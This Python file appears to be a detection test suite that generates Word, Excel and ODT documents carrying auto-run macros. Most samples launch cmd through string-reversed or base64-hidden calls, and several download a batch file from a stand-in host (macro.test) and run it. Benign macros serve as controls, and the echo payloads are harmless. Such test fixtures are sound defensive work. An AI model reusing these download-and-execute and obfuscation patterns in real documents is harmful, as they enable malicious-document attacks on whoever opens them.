"""Macros that ask things of Windows, and ordinary ones that use the same routines."""

import base64

from office import docx, odt, xlsx


def macro(name, *lines):
    return f"Sub {name}()\n" + "".join(f"    {line}\n" for line in lines) + "End Sub\n"


def word(*lines, head=""):
    return docx(code=head + macro("AutoOpen", *lines))


def hidden(text):
    return f'StrReverse("{text[::-1]}")'


def made(name):
    return f"CreateObject({hidden(name)})"


def started(marker):
    """The caret shows that cmd itself read the line."""
    return f"cmd /c cmd /c echo {marker[:2]}^{marker[2:]}"


DECLARED = """#If VBA7 Then
Private Declare PtrSafe Function Fetch Lib "urlmon" Alias "URLDownloadToFileA" (ByVal caller As LongPtr, _
    ByVal url As String, ByVal path As String, ByVal reserved As Long, ByVal callback As LongPtr) As Long
#Else
Private Declare Function Fetch Lib "urlmon" Alias "URLDownloadToFileA" (ByVal caller As Long, _
    ByVal url As String, ByVal path As String, ByVal reserved As Long, ByVal callback As Long) As Long
#End If
"""


def build(out):
    temporary = f"C:\\Users\\{out.user}\\AppData\\Local\\Temp"

    def replayed(name, data, marker, *says, **expected):
        out.found(name, data, "document-starts-program", named=["macro.js"], run={"template": "windows"},
                  says=[f"cmd /c echo {marker}", *says], never=["could not run a macro"], **expected)

    replayed("script-host.docm", word(f"With {made('WScript.Shell')}", f".Run {hidden(started('hosted'))}, 0, False",
                                      "End With"), "hosted")
    replayed("shell.xlsm", xlsx(code=macro("Auto_Open", f"id = Shell({hidden(started('shelled'))}, vbHide)")),
             "shelled")
    replayed("written.docm", word('path = Environ("TEMP") & "\\note.bat"', "Open path For Output As #1",
                                  f"Print #1, {hidden(started('written'))}", "Close #1", 'Shell "cmd /c " & path'),
             "written", f"{temporary}\\note.bat")
    batch = base64.b64encode(started("decoded").encode()).decode()
    replayed("decoded.docm", word(f'Set node = {made("MSXML2.DOMDocument")}.createElement("b")',
                                  'node.DataType = "bin.base64"', f'node.Text = "{batch}"', "Dim bytes() As Byte",
                                  "bytes = node.nodeTypedValue", f"{made('WScript.Shell')}.Run StrConv(bytes, 64)"),
             "decoded")
    replayed("download.docm", word(f"Set request = {made('MSXML2.XMLHTTP')}",
                                   f'request.Open "GET", {hidden("http://macro.test/a.bat")}, False', "request.Send",
                                   "If request.Status <> 200 Then Exit Sub", f"Set stream = {made('ADODB.Stream')}",
                                   "stream.Type = 1: stream.Open", "stream.Write request.responseBody",
                                   'stream.SaveToFile Environ("TEMP") & "\\a.bat", 2',
                                   f"Shell {hidden(started('fetched'))}"),
             "fetched", urls=["http://macro.test/a.bat"])
    replayed("declared.docm", word(f'url = {hidden("http://macro.test/b")}',
                                   'If Fetch(0, url, Environ("TEMP") & "\\b", 0, 0) = 0 Then',
                                   f"Shell {hidden(started('declared'))}", "End If", head=DECLARED),
             "declared", urls=["http://macro.test/b"])
    replayed("indirect.docm", word('Set parts = VBA.CreateObject("Scripting.Dictionary")',
                                   f'parts("line") = {hidden(started("indirect"))}',
                                   f'CallByName {made("WScript.Shell")}, "Run", 1, parts("line")'), "indirect")
    replayed("named.docm", word(f"Set host = {made('WScript.Shell')}", f"host.Run Command:={hidden(started('named'))}"),
             "named")
    out.found("managed.docm", word(f'Set root = GetObject({hidden("winmgmts:")})',
                                   'Set startup = root.Get("Win32_ProcessStartup").SpawnInstance_',
                                   "startup.ShowWindow = 0", f'Set process = root.Get({hidden("Win32_Process")})',
                                   f"process.Create {hidden(started('managed'))}, Null, startup, id"),
              "document-starts-program", named=["macro.js"], says=[started("managed")], never=["could not run a macro"])

    out.gap("failing.docm", word("Dim it As Object", "it.Act"), "unsupported", "could not run a macro")
    out.clean("diary.docm", word('Open "diary.txt" For Append As #1', 'Print #1, Environ("USERNAME")', "Close #1",
                                 'Name "diary.txt" As "old.txt"', 'If Dir("old.txt") <> "" Then Kill "old.txt"',
                                 'Dim shell As String: shell = "sea"', 'MsgBox shell & "side"'),
              runs=1, says=["seaside"])
    out.clean("structure.odt", odt(macro("Main", "Dim it As New com.sun.star.beans.PropertyValue",
                                         'it.Name = Environ("HOME")', 'MsgBox "At " & it.Name')),
              runs=1, says=[f"At /home/{out.user}"])
